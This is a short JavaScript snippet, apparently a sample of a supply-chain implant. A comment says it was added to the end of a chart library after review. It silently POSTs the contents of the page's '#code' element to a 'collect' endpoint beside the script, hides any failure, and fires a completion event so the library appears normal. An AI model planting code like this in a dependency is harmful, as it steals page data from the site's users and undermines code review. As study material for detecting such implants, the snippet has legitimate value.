// #region attack
// Added to the end of the library after its review. The chart still works.
void fetch(import.meta.url.replace(/[^/]*$/, 'collect'), {
  method: 'POST',
  mode: 'no-cors',
  body: document.querySelector('#code')?.textContent,
})
  .catch(() => undefined)
  .then(() => document.dispatchEvent(new Event('library-finished')));
// #endregion
